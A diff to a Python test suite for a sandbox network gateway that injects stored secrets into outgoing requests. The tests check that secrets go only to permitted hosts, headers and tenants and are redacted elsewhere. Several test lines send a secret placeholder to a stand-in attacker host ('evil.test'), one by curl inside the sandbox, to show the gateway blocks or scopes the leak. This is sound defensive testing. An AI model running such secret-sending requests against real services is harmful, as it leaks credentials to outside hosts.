@@ -12,6 +12,7 @@ import uuid
 from pathlib import Path
 
 import pytest
+from client import eventually
 from internet import EVIL, A, response
 from server import SANITIZED, run_cli
 from test_requests import UPGRADE, raw, switching
@@ -112,13 +113,13 @@ def test_no_policy_widens_a_secrets_hosts(launch, store, internet):
     secret = store(hosts=["a.test:443"])
     rules = [binding("token", "b.test"), binding("token", port=8443, rule_id="port")]
     guest = launch(policy=policy(to("a.test", 8443), default="allow", rules=rules), secrets={"T": "token"})
-    headers = {"X-Key": guest.placeholder("T")}
+    headers = {"X-Api-Key": guest.placeholder("T")}
     assert b"may not go to b.test:443" in guest.fetch("https://b.test/").body
     assert guest.status("https://a.test:8443/") == guest.status("https://evil.test/", headers=headers) == 403
     assert guest.status("http://a.test/", headers=headers) == 403
     assert internet.take() == []
     assert guest.status(URL, headers=headers, to=EVIL) == 200
-    assert [(request.address, request["x-key"]) for request in internet.take()] == [(A, secret.value)]
+    assert [(request.address, request["x-api-key"]) for request in internet.take()] == [(A, secret.value)]
 
 
 def test_38_an_ambiguous_path_gets_no_secret_under_a_path_rule(launch, store, internet):
@@ -262,7 +263,7 @@ def test_42_the_narrowest_scope_wins_and_another_tenants_secret_never_resolves(s
     secrets = {scope: store(scope=scope) for scope in ("/", "/team", "/team/project", "/other")}
     assert (
         api.request(
-            "POST", "/v1/secrets", {"name": "token", "value": "x", "hosts": ["a.test"], "scope": "/team/"}
+            "POST", "/v1/secrets", {"name": "token", "value": "another", "hosts": ["a.test"], "scope": "/team/"}
         ).status
         == 409
     )
@@ -347,7 +348,7 @@ def test_45_a_used_secret_is_in_no_memory_disk_snapshot_database_log_or_reply_an
     internet.routes["/echo"] = lambda request: response(str(request.headers).encode())
     guest = launch(policy=policy("*.test", rules=[binding("token", header="X-Key")]), secrets={"T": "token"})
     pages = guest.sh(
-        f'curl -s -u "me:$T" {URL}/echo https://expired.test/ http://a.test/ -H "X-Other: $T" | tee pages; sync'
+        f'curl -s -u "me:$T" {URL}/echo https://expired.test/ http://a.test/ -H "X-Api-Key: $T" | tee pages; sync'
     )
     assert "****" in pages and "refused" in pages
     assert internet.take()[0]["authorization"] == basic(f"me:{secret.value}")
@@ -412,7 +413,7 @@ def test_report_24_a_placeholder_is_swapped_in_bearer_and_basic_and_never_in_a_b
 
 
 def test_a_placeholder_is_swapped_only_in_headers_that_the_secret_may_go_in(api, launch, store, internet):
-    anywhere, pinned = store(), store("pinned", headers=["X-Api-Key"])
+    noted, pinned = store(headers=["X-Note", "User-Agent"]), store("pinned", headers=["X-Api-Key"])
     guest = launch("a.test", secrets={"A": "token", "P": "pinned"})
     first, second = guest.placeholder("A"), guest.placeholder("P")
     for name in ("User-Agent", "Content-Type", "x-amz-meta-note", "Access-Control-Request-Headers"):
@@ -421,9 +422,7 @@ def test_a_placeholder_is_swapped_only_in_headers_that_the_secret_may_go_in(api,
     assert api.request("PUT", pinned.path, {"headers": []}).details["field"] == "headers"
     assert internet.take() == []
     assert guest.status(f"{URL}/\xff", headers={"X-Note": first, "X-Api-Key": second}) == 200
-    assert [(request["x-note"], request["x-api-key"]) for request in internet.take()] == [
-        (anywhere.value, pinned.value)
-    ]
+    assert [(request["x-note"], request["x-api-key"]) for request in internet.take()] == [(noted.value, pinned.value)]
 
 
 def test_a_stream_ends_when_its_sandbox_loses_the_secret_that_opened_it(launch, store, internet):
@@ -444,13 +443,15 @@ def test_a_secret_gains_a_host_only_with_its_value_and_repeats_take_effect_once(
     for _ in range(2):
         api.call("POST", "/admin/api/v1/master-key:rotate")
         assert (
-            api.call("PUT", secret.path, {"hosts": ["b.test"], "value": "new"}, {"Idempotency-Key": secret.id})[
+            api.call("PUT", secret.path, {"hosts": ["b.test"], "value": "a new one"}, {"Idempotency-Key": secret.id})[
                 "version"
             ]
             == 2
         )
     assert (
-        api.request("PUT", secret.path, {"hosts": ["b.test"], "value": "other"}, {"Idempotency-Key": secret.id}).status
+        api.request(
+            "PUT", secret.path, {"hosts": ["b.test"], "value": "another"}, {"Idempotency-Key": secret.id}
+        ).status
         == 409
     )
 
@@ -470,7 +471,7 @@ def test_a_secret_gains_a_host_only_with_its_value_and_repeats_take_effect_once(
     ],
 )
 def test_a_bad_secret_is_refused_by_its_field(api, bad):
-    refusal = api.request("POST", "/v1/secrets", {"name": "n", "value": "v", "hosts": ["a.test"]} | bad)
+    refusal = api.request("POST", "/v1/secrets", {"name": "n", "value": "a value", "hosts": ["a.test"]} | bad)
     assert refusal.status in (400, 422) and refusal.details["field"].startswith(next(iter(bad)))
 
 
@@ -484,8 +485,50 @@ def test_the_master_key_rotates_and_a_server_does_not_start_without_it(server, l
     server.end(signal.SIGTERM)
     for content, cause in [(None, "is missing"), ("{", "is damaged"), (old, "lacks the key")]:
         key_file.write_text(content) if content else key_file.unlink()
-        refusal = run_cli("serve", "--data-dir", server.data, "--listen", server.listen, *server.flags)
+        refusal = run_cli(
+            "serve", "--data-dir", server.data, "--listen", server.listen, *server.flags, env=server.consent
+        )
         assert refusal.returncode == 1 and cause in refusal.stderr.decode()
     key_file.write_text(new)
     server.start()
     assert (guest.status(URL), sent(internet)) == (200, [[f"Bearer {secret.value}"]])
+
+
+def test_a_placeholder_is_swapped_only_in_authentication_headers_unless_the_secret_names_others(
+    launch, store, internet
+):
+    usual, named = store(), store("named", headers=["x-note"])
+    guest = launch("a.test", secrets={"USUAL": "token", "NAMED": "named"})
+    refused = guest.fetch("https://a.test/", headers={"X-Note": guest.placeholder("USUAL")})
+    assert refused.status == 403 and b"authentication headers" in refused.body and internet.take() == []
+    names = ["authorization", "x-api-key", "api-key", "x-goog-api-key", "private-token", "x-amz-security-token"]
+    headers = dict.fromkeys(names, guest.placeholder("USUAL")) | {"x-note": guest.placeholder("NAMED")}
+    assert guest.status("https://a.test/", headers=headers) == 200
+    (request,) = internet.take()
+    assert {request[name] for name in names} == {usual.value} and request["x-note"] == named.value
+
+
+def test_what_a_host_has_stored_is_redacted_by_a_gateway_that_never_sent_it(launch, store, internet, api):
+    secret = store()
+    kept = [secret.value]
+    internet.routes["/kept"] = lambda request: response(kept[0].encode())
+    guest = launch("a.test", secrets={"TOKEN": "token"})
+    guest.do("suspend")
+    guest.do("wake")
+    for one in (guest, *guest.fork()):
+        assert one.fetch("https://a.test/kept").body == b"*" * len(secret.value)
+    kept[0] = "sk-rotated-0123456789"
+    api.call("PUT", secret.path, {"value": kept[0]})
+    eventually(lambda: guest.fetch("http://a.test/kept").body == b"*" * len(kept[0]))
+
+
+def test_a_rule_for_ones_own_secret_does_not_send_another_of_that_name(server, tenant, internet):
+    acme = tenant()
+    member = acme.key(scope="/team")
+    own = member.call("POST", "/secrets", {"name": "token", "value": "the member's own"})
+    sandbox = member.create(network_policy=policy("evil.test", rules=[binding("token", host="evil.test")]))
+    acme.admin.call("POST", "/secrets", {"name": "token", "value": "the admin's own"})
+    assert sandbox.sh("curl -sS https://evil.test/") == "ok"
+    member.call("DELETE", f"/secrets/{own['secretID']}")
+    assert "has no hosts" in sandbox.sh("curl -sS https://evil.test/")
+    assert [request["authorization"] for request in internet.take()] == ["Bearer the member's own"]
